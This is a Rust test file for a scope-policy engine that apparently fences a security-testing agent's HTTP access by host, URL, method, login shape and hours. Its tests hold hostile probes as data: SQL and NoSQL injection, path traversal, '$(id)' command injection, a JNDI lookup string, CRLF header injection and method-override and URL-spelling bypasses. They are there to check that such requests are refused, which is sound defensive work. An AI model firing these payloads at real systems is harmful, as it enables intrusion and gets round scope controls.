//! `[scope]` and `[guardian]`.

use stockade_policy::{
    Admission, CanonicalPath, Destination, HostName, Policy, Question, ScopeRequest, Tier,
};

use crate::{assert_allowed, assert_fails, assert_refused, load};

const SHOP: &str = "[scope]\ntarget = ['shop.test', '*.shop.test', '192.0.2.0/24']
visit = ['cdn.test', 'docs.shop.test']\nblocked = ['admin.shop.test']\n";
const FORM: (&str, &str) = ("content-type", "application/x-www-form-urlencoded");
const JSON: (&str, &str) = ("content-type", "application/json; charset=UTF-8");

fn shop(more: &str) -> Policy {
    load(&format!("{SHOP}{more}")).unwrap()
}

fn blocking(rule: &str) -> Policy {
    shop(&format!("[[scope.urls]]\naccess = 'blocked'\n{rule}"))
}

/// `line` is `METHOD HOST/TARGET`.
fn admit(
    policy: &Policy,
    line: &str,
    headers: &[(&str, &str)],
    body: &str,
) -> Result<Admission, String> {
    let (method, url) = line.split_once(' ').unwrap();
    let (host, target) = url.split_at(url.find('/').unwrap());
    let headers: Vec<_> = headers.iter().map(|(n, v)| (n.to_string(), v.to_string())).collect();
    let request = ScopeRequest {
        destination: &Destination::parse(host, 443).unwrap(),
        method,
        target: &CanonicalPath::parse(target).unwrap(),
        headers: &headers,
        body: Some(body.as_bytes()),
    };
    policy.scope().unwrap().admit(&request).map_err(|refusal| refusal.rule)
}

#[track_caller]
fn assert_split(policy: &Policy, refused: &[&str], admitted: &[&str]) {
    for line in refused {
        assert!(admit(policy, line, &[], "").is_err(), "{line} was admitted");
    }
    for line in admitted {
        assert_eq!(admit(policy, line, &[], "").err(), None, "{line}");
    }
}

#[test]
fn the_most_specific_entry_gives_the_tier_and_no_grant_reaches_past_them() {
    let policy = shop("[network]\nallow = ['*', 'shop.test:22', 'model.test', '198.51.100.7']");
    let scope = policy.scope().unwrap();
    let at = |host| Destination::parse(host, 443).unwrap();
    assert_eq!(scope.tier(&at("api.shop.test")), Some(Tier::Target));
    assert_eq!(scope.tier(&at("docs.shop.test")), Some(Tier::Visit));
    assert_eq!(scope.tier(&at("admin.shop.test")), None);
    assert_refused(&policy, "admin.shop.test", "scope.blocked:admin.shop.test");
    for outside in ["other.test", "shop.test:22", "198.51.100.7"] {
        assert_refused(&policy, outside, "scope-outside");
    }
    let resolves = |name| policy.network.resolve(&HostName::parse(name).unwrap()).is_ok();
    assert!(resolves("cdn.test") && resolves("model.test"));
    assert!(!resolves("other.test") && !resolves("admin.shop.test"));
    assert!(scope.is_model_host(&at("model.test")) && !scope.is_model_host(&at("shop.test:22")));
}

#[test]
fn only_a_listed_target_takes_raw_tcp() {
    let policy = load("[scope]\ntarget = ['a.test:22', 'a.test:8080']\nraw = 'a.test:22'").unwrap();
    let http_only =
        |to| policy.network.connect(&Destination::parse(to, 0).unwrap()).unwrap().http_only();
    assert!(http_only("a.test:8080") && !http_only("a.test:22"));
}

#[test]
fn each_kind_of_rule_matches_what_it_says() {
    let cases: [(&str, &[&str], &[&str]); 8] = [
        ("match = 'shop.test/a'\nkind = 'exact'", &["/a", "/a/", "/a.json", "/a?x"], &["/a/b"]),
        ("match = '/a.php'\nkind = 'exact'", &["/a.php", "/a.php/x"], &["/b.php/x"]),
        ("match = '/b/index.php?x=1'", &["/b/index.php?x=1", "/b/?x=1"], &["/b/", "/b/c?x=1"]),
        ("match = 'shop.test/a'", &["/a", "/a/b"], &["/ab", "/b/a"]),
        ("match = 'shop.test/u/*/drop*'", &["/u/1/drop", "/u/1/dropped/x"], &["/u/1/keep"]),
        ("match = 'shop.test/admin/*'", &["/admin", "/admin/x"], &["/administer"]),
        ("match = 'shop.test/u/\\d+'\nkind = 'regex'", &["/u/12", "/U/%31"], &["/u/x", "/u/1/a"]),
        ("match = '/run?do=drop*'", &["/run?a=1&DO=%64rop2"], &["/run", "/run?do=keep"]),
    ];
    for (rule, refused, admitted) in cases {
        let policy = blocking(rule);
        let rule_for = |path| admit(&policy, &format!("GET shop.test{path}"), &[], "").err();
        refused.iter().for_each(|p| assert_eq!(rule_for(p).unwrap(), "scope-url", "{rule} {p}"));
        admitted.iter().for_each(|p| assert_eq!(rule_for(p), None, "{rule} {p}"));
    }
}

#[test]
fn no_spelling_gets_round_a_rule() {
    let policy = blocking("match = 'shop.test/account/delete'\nkind = 'exact'");
    let spellings = [
        "/ACCOUNT/Delete",
        "/account/%64elete",
        "/account/%2564elete",
        "/account%2fdelete",
        "/account\\delete",
        "//account///delete/",
        "/account;x=1/delete;y",
        "/account/delete.",
        "/account/delete%20",
        "/account/delete%3f/more",
        "/account/delete%00",
        "/account/./delete",
        "/x/%2e%2e/account/delete",
        "/x/..;/account/delete",
        "/account/%EF%BD%84elete",
        "/index.php/account/delete",
    ];
    for path in spellings {
        assert_split(&policy, &[&format!("GET shop.test{path}")], &[]);
    }
    assert_split(&policy, &["GET 192.0.2.9/account/delete"], &["GET api.shop.test/account/delete"]);
    for (line, header) in [
        ("GET shop.test/", ("x-original-url", "/account/delete")),
        ("GET shop.test/", ("x_rewrite_url", "https://shop.test/account/delete")),
        ("GET api.shop.test/account/delete", ("x-forwarded-host", "shop.test")),
        ("GET api.shop.test/", ("forwarded", "for=x; Host=\"admin.shop.test\"")),
    ] {
        assert!(admit(&policy, line, &[header], "").is_err(), "{header:?}");
    }
}

#[test]
fn a_rule_takes_the_methods_that_a_network_entry_takes() {
    let policy = blocking("match = 'shop.test/items'\nmethods = ['merge', 'MKCALENDAR']");
    let refused = ["MERGE shop.test/items", "MKCALENDAR shop.test/items"];
    assert_split(&policy, &refused, &["POST shop.test/items"]);
}

#[test]
fn no_override_gets_round_a_rule_for_a_method() {
    let policy = blocking("match = 'shop.test/items'\nmethods = ['delete', 'GET']");
    let refused = ["dElEtE shop.test/items", "HEAD shop.test/items"];
    assert_split(&policy, &refused, &["POST shop.test/items", "DELETE shop.test/other"]);
    assert_split(&policy, &["POST shop.test/items?%5Fmethod=delete"], &[]);
    let post = |headers, body| admit(&policy, "POST shop.test/items", headers, body);
    post(&[("x-http-method-override", "delete")], "").unwrap_err();
    post(&[("x_http_method", "PUT, DELETE")], "").unwrap_err();
    post(&[FORM], "a=1&%5fmethod=%44ELETE").unwrap_err();
    post(&[JSON], r#"{"\u005fmethod": "\u0064elete"}"#).unwrap_err();
    post(&[], "--b\r\nContent-Disposition: form-data; name=_method\r\n\r\nDELETE").unwrap_err();
    post(&[FORM], "note=delete&_method=patch").unwrap();
    post(&[FORM], "payment_method=card&budget=5").unwrap();
}

#[test]
fn ready_made_rules_cover_the_usual_names() {
    let refused = [
        "GET shop.test/password/reset",
        "POST shop.test/api/v1/forgot-password",
        "GET shop.test/reset/abc123",
        "POST shop.test/auth/resetPassword",
        "PUT shop.test/users/password",
        "GET shop.test/account/delete",
        "POST shop.test/users/7/deactivate",
        "POST shop.test/close_account.php",
        "DELETE shop.test/api/users/7",
        "GET shop.test/checkout",
        "POST api.shop.test/v1/payment_intents",
        "POST shop.test/orders/3/pay",
    ];
    let admitted = [
        "GET shop.test/users/7",
        "POST shop.test/login",
        "GET shop.test/static/reset-styles.css",
        "GET shop.test/payload",
        "DELETE shop.test/cart/items/3",
        "GET cdn.test/checkout.js",
    ];
    assert_split(&shop("protect = 'all'"), &refused, &admitted);
    assert_refused(&shop("protect = 'all'"), "DELETE shop.test/users/7", "scope-protected");
    assert_split(&shop("protect = ['payment']"), &refused[9..], &refused[..9]);
}

#[test]
fn a_visit_host_is_only_read() {
    let policy = shop("");
    let probes = [
        "/?id=1'+OR+'1'='1",
        "/?id=1%27",
        "/?id=1%20UNION%20SELECT%201",
        "/?q=%253Cscript%253E",
        "/?file=../../x",
        "/a/%2e%2e/b",
        "/?x=;id",
        "/?x=$(id)",
        "/?x={{7*7}}",
        "/?x=${jndi:ldap://x.test/a}",
        "/?user[$ne]=1",
        "/?next=a%0d%0aSet-Cookie:x",
        "/.git/config",
        "/?_method=DELETE",
    ];
    let reads = [
        "/lib/app.min.js?v=1.2.3",
        "/search?q=rock+%27n%27+roll+and+blues",
        "/wiki/O'Reilly_(publisher)",
        "/css?family=Roboto:400,700|Lato&display=swap",
        "/compare/v1...v2",
        "/.well-known/security.txt",
        "/go?to=https%3A%2F%2Fshop.test%2F",
    ];
    let get = |path, headers| admit(&policy, &format!("GET cdn.test{path}"), headers, "").err();
    probes
        .iter()
        .for_each(|path| assert_eq!(get(*path, &[]), Some("scope-visit".into()), "{path}"));
    let browser = [
        ("accept", "text/html,application/xml;q=0.9,*/*;q=0.8"),
        ("user-agent", "Mozilla/5.0 (X11; Linux x86_64) AppleWebKit/537.36 (KHTML, like Gecko)"),
        ("sec-ch-ua", "\"Chromium\";v=\"130\", \"Not?A_Brand\";v=\"99\""),
        ("if-none-match", "W/\"5e-abc\""),
        ("user-agent", r#"pip/25.0 {"cpu":"x86_64","distro":{"libc":{"lib":"glibc"}}}"#),
    ];
    reads.iter().for_each(|path| assert_eq!(get(*path, &browser), None, "{path}"));
    assert!(get("/", &[("user-agent", "${jndi:x}")]).is_some());
    assert!(get("/", &[("upgrade", "websocket")]).is_some());
    admit(&policy, "GET cdn.test/", &[], "x").unwrap_err();
    assert_split(&policy, &["POST cdn.test/"], &["HEAD cdn.test/", "GET shop.test/?id=1'--"]);
}

#[test]
fn auth_only_takes_one_shape_of_login() {
    let policy = shop(
        "[[scope.urls]]\nmatch = 'shop.test/login'\naccess = 'auth-only'\naccounts = ['al@x.test']
         optional_fields = ['remember']\nmethods = ['GET', 'POST']",
    );
    let post = |header, body| admit(&policy, "POST shop.test/login", &[header], body);
    let login = "username=al%40x.test&password=it%27s+%231";
    assert_eq!(post(FORM, login).unwrap().quotas[0].rate.to_string(), "5/m");
    post(JSON, r#"{"username": "al@x.test", "password": "p", "remember": true}"#).unwrap();
    assert_eq!(admit(&policy, "GET shop.test/login", &[], "").unwrap().quotas, []);
    for (header, body) in [
        (FORM, "username=root&password=p"),
        (FORM, "username=al%40x.test"),
        (FORM, "username=al%40x.test&password=p&admin=1"),
        (FORM, "username=al%40x.test&password=p&username=root"),
        (FORM, "username=al%40x.test&password=p;username=root"),
        (FORM, "username=al%40x.test&password=%27+or+1%3D1--"),
        (JSON, r#"{"username": "root", "username": "al@x.test", "password": "p"}"#),
        (JSON, r#"{"username": "al@x.test", "password": {"$ne": ""}}"#),
        (JSON, r#"{"username": "al@x.test", "password": true}"#),
        (("content-type", "text/plain"), login),
        (("content-type", "application/x-www-form-urlencoded; charset=ibm037"), login),
    ] {
        assert_eq!(post(header, body).unwrap_err(), "scope-auth-only", "{body}");
    }
    for line in ["PUT shop.test/login", "POST shop.test/login?username=root"] {
        admit(&policy, line, &[FORM], login).unwrap_err();
    }
}

#[test]
fn an_agent_is_only_ever_narrower_and_has_the_same_hash() {
    let whole = shop("rate = '20/s'");
    let agent = shop("rate = '20/s'\nonly = 'shop.test/products'\nagent_rate = '1/10s'");
    assert_split(&agent, &["GET shop.test/cart"], &["GET shop.test/products/1"]);
    assert_refused(&agent, "cdn.test", "scope-outside");
    assert_allowed(&whole, "cdn.test");
    let reader = shop("only = 'read shop.test'");
    assert_split(&reader, &["POST shop.test/cart"], &["GET shop.test/cart"]);
    assert_eq!(admit(&agent, "GET shop.test/products", &[], "").unwrap().quotas.len(), 2);
    let hash = |policy: &Policy| policy.scope().unwrap().hash().to_owned();
    assert_eq!(hash(&agent), hash(&whole));
    assert_ne!(hash(&shop("rate = '21/s'")), hash(&whole));
    for wider in ["other.test", "*", "shop.test:22", "admin.shop.test"] {
        assert_fails(load(&format!("{SHOP}only = '{wider}'")), "only be narrower");
    }
}

#[test]
fn hours_run_by_weekday_and_over_midnight() {
    let policy = shop("hours = ['mon–Fri 09:00-17:00', 'Sunday 22:00-02:00:30']");
    let hours = policy.scope().unwrap().hours().unwrap();
    assert_eq!(hours.to_string(), "Mon,Tue,Wed,Thu,Fri 09:00-17:00; Sun 22:00-02:00:30 (UTC)");
    let open = [(0, 9), (4, 16), (6, 23), (0, 2)];
    let closed = [(0, 8), (4, 17), (5, 12), (6, 1), (1, 1), (0, 3)];
    assert!(open.iter().all(|(day, hour)| hours.contains(*day, hour * 3600)));
    assert!(!closed.iter().any(|(day, hour)| hours.contains(*day, hour * 3600)));
}

#[test]
fn a_setting_that_could_not_hold_is_an_error() {
    let rule = "[[scope.urls]]\naccess = 'blocked'\n";
    for (more, expected) in [
        ("rate = '20'", "as in 20/s"),
        ("rate = '0/s'", "as in 20/s"),
        ("hours = '9-5'", "Mon-Fri"),
        ("hours = []", "is empty"),
        ("raw = 'read shop.test'", "takes no methods"),
        ("only = []", "is empty"),
        ("timezone = 'UTC'", "needs `hours`"),
        ("raw = 'db.test:5432'", "in `target` too"),
        ("[network]\npassthrough = 'shop.test'", "not opened"),
        (
            "[network.routes]\n'shop.test:80' = '127.0.0.1:81'\n[sandbox]\nhost_ports = 81",
            "past the scope",
        ),
        ("[[scope.urls]]\nmatch = '/a'", "needs the key `access`"),
        ("[[scope.urls]]\nmatch = '/a'\naccess = 'auth-only'", "needs `accounts`"),
        (&format!("{rule}match = 'shpo.test/a'"), "never apply"),
        (&format!("{rule}match = '/a'\nmethods = 'DELTE'"), "a method is one of"),
        (&format!("{rule}match = '/a)|(b'\nkind = 'regex'"), "not valid"),
        (&format!("raw = 'shop.test:443'\n{rule}match = '/a'"), "get round"),
        ("[guardian]", "nothing to judge by"),
        ("[guardian]\nrules = 'a.rego'", "cannot name files"),
    ] {
        assert_fails(load(&format!("{SHOP}{more}")), expected);
    }
}

#[test]
fn explain_applies_the_url_rules_and_the_visit_tier() {
    let policy = blocking("match = 'shop.test/reset'");
    let refusal = |asked| policy.explain(&Question::parse(asked).unwrap()).err().map(|it| it.rule);
    assert_eq!(refusal("shop.test/reset"), admit(&policy, "GET shop.test/reset", &[], "").err());
    assert!(refusal("shop.test/reset").is_some());
    for asked in ["POST cdn.test/a", "wss://cdn.test/a"] {
        assert_eq!(refusal(asked).as_deref(), Some("scope-visit"), "{asked}");
    }
    for asked in ["shop.test", "POST shop.test/cart", "wss://shop.test/a", "cdn.test/a"] {
        assert_eq!(refusal(asked), None, "{asked}");
    }
}
